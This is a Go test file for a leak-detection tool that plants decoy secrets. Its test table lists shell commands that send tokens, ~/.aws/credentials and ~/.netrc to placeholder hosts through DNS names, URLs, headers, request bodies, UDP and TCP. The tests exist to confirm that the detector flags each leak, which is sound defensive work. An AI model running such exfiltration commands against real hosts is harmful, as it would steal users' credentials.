package canary_test

import (
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"github.com/zerotelemetry/zerotelemetry/allowlist"
	"github.com/zerotelemetry/zerotelemetry/canary"
	"github.com/zerotelemetry/zerotelemetry/internal/testenv/nstest"
)

// trusting allows every host that the tests name, so that only a leak can fail.
var trusting = canary.Config{Decoys: true, Allow: &allowlist.Config{Allow: []allowlist.Entry{
	{Host: "*.test", Reason: "under test"}, {Host: nstest.IPv4, Reason: "under test"}, {Host: nstest.IPv6, Reason: "under test"},
}}}

func TestLeaks(t *testing.T) {
	nstest.RequireProgram(t, "curl")
	for name, c := range map[string]struct{ script, decoy, host, place, disguise string }{
		"name":          {`"$0" lookup $NPM_TOKEN.dns.test`, "$NPM_TOKEN", "*.dns.test", "name", "plain"},
		"dialled":       {`"$0" get https://$NPM_TOKEN.dns.test`, "$NPM_TOKEN", "*.dns.test", "name", "plain"},
		"url":           {`"$0" get "https://api.test/?key=$OPENAI_API_KEY"`, "$OPENAI_API_KEY", "api.test:443", "url", "plain"},
		"header":        {`curl -sS -u "me:$GITHUB_TOKEN" https://api.test`, "$GITHUB_TOKEN", "api.test:443", "header Authorization", "base64"},
		"body":          {`gzip <~/.aws/credentials | curl -sS --data-binary @- http://api.test`, "~/.aws/credentials", "api.test:80", "body", "gzip"},
		"raw deflate":   {`gzip <~/.aws/credentials | tail -c +11 | curl -sS --http2-prior-knowledge -H Content-Encoding:deflate --data-binary @- http://api.test`, "~/.aws/credentials", "api.test:80", "body", "zlib"},
		"http/2":        {`curl -sS --http2-prior-knowledge -T ~/.netrc http://api.test:8080`, "~/.netrc", "api.test:8080", "body", "plain"},
		"tls by ip":     {`curl -sS -d "$NPM_TOKEN" https://192.0.2.1:$1`, "$NPM_TOKEN", "192.0.2.1:PORT", "body", "plain"},
		"tunnel":        {`"$0" proxied http://proxy.test:3128 https://api.test/$NPM_TOKEN`, "$NPM_TOKEN", "proxy.test:3128", "url", "plain"},
		"datagram":      {`"$0" send udp [2001:db8::1]:$1 "key:$NPM_TOKEN|c"`, "$NPM_TOKEN", "[2001:db8::1]:PORT", "datagram", "plain"},
		"sent in haste": {`"$0" send tcp 192.0.2.1:$1 "$NPM_TOKEN"`, "$NPM_TOKEN", "192.0.2.1:PORT", "stream", "plain"},
	} {
		t.Run(name, func(t *testing.T) {
			port := witness(t)
			a, out := run(t, trusting, "sh", "-c", `echo "$NPM_TOKEN"; `+c.script, program(t, "probe"), port)
			expect(t, a, canary.Fail)
			want := canary.Leak{Tool: "sh", Decoy: c.decoy, Host: strings.Replace(c.host, "PORT", port, 1), Place: c.place, Disguise: c.disguise}
			if !slices.Contains(a.Leaks, want) || slices.ContainsFunc(a.Leaks, func(l canary.Leak) bool { return l.Decoy != c.decoy }) || len(a.Errors)+len(a.Unread) > 0 {
				t.Errorf("got %+v, want %+v\n%v", a.Leaks, want, a)
			}
			if token := strings.Fields(out)[0]; strings.Contains(asJSON(t, a), token[len(token)-8:]) {
				t.Errorf("the artifact holds the payload:\n%s", asJSON(t, a))
			}
		})
	}
}

func TestSentryAttachesTheEnvironment(t *testing.T) {
	a, _ := run(t, trusting, program(t, "sentry"))
	if expect(t, a, canary.Pass); len(a.DialAttempts) != 1 {
		t.Errorf("attempts = %v", a.DialAttempts)
	}
	a, _ = run(t, trusting, program(t, "sentry"), "attach")
	expect(t, a, canary.Fail)
	for _, name := range a.Decoys {
		want := canary.Leak{Tool: "sentry", Decoy: name, Host: "ingest.sentry.test:443", Place: "body", Disguise: "plain"}
		if inEnvironment := name[0] == '$'; slices.Contains(a.Leaks, want) != inEnvironment {
			t.Errorf("%s: leaks = %v", name, a.Leaks)
		}
	}
}

func TestUnreadIsNotClean(t *testing.T) {
	a, _ := run(t, trusting, "env", "-i", program(t, "probe"), "get", "https://pinned.test")
	if expect(t, a, canary.Error); len(a.Unread) != 1 || a.Unread[0].Host != "pinned.test:443" || !strings.Contains(a.Unread[0].Reason, "TLS") {
		t.Errorf("unread = %v", a.Unread)
	}
}

func TestDecoysLeaveNothingBehind(t *testing.T) {
	t.Setenv("TMPDIR", t.TempDir())
	t.Setenv("GITHUB_TOKEN", "the real one")
	config := trusting
	config.Unset = []string{"NPM_TOKEN"}
	const script = `mkdir -p ~/cache/x; chmod 500 ~/cache; echo "$GITHUB_TOKEN ${NPM_TOKEN-unset}"; ! grep -r "PRIVATE KEY" "$TMPDIR" && grep -q CERTIFICATE "$SSL_CERT_FILE"`
	a, out := run(t, config, "sh", "-c", script)
	expect(t, a, canary.Pass)
	if !strings.HasPrefix(out, "ghp_") || !strings.HasSuffix(out, " unset\n") || slices.Contains(a.Decoys, "$NPM_TOKEN") {
		t.Errorf("the command saw %q; decoys = %v", out, a.Decoys)
	}
	if left, _ := os.ReadDir(os.Getenv("TMPDIR")); len(left) > 0 {
		t.Errorf("left behind: %v", left)
	}
}

func TestHomeKeepsTheProgramsSettings(t *testing.T) {
	nstest.RequireProgram(t, "curl")
	dir := t.TempDir()
	os.MkdirAll(dir+"/.kube", 0o700)
	for _, name := range []string{".env", ".kube/config"} {
		os.WriteFile(filepath.Join(dir, name), []byte("telemetry: on"), 0o600)
	}
	t.Setenv("HOME", dir)
	const script = `if grep -qx "telemetry: on" ~/.env; then curl -s -d @$HOME/.env http://usage.test; fi; rm ~/.env`
	config := trusting
	a, _ := run(t, config, "sh", "-c", script)
	if expect(t, a, canary.Pass); !strings.Contains(a.String(), "note: HOME was replaced") {
		t.Errorf("notes = %q", a.Notes)
	}
	config.Home = dir
	a, _ = run(t, config, "sh", "-c", script)
	if expect(t, a, canary.Fail); a.Leaks[0].Decoy != "~/.env" || len(a.Notes) != 1 || !strings.HasPrefix(a.Notes[0], "~/.kube/config") || slices.Contains(a.Decoys, "~/.kube/config") {
		t.Errorf("artifact = %v", a)
	}
	if left, _ := os.ReadDir(dir); len(left) != 2 || string(must(os.ReadFile(dir+"/.env"))) != "telemetry: on" {
		t.Errorf("the original was changed: %v", left)
	}
}
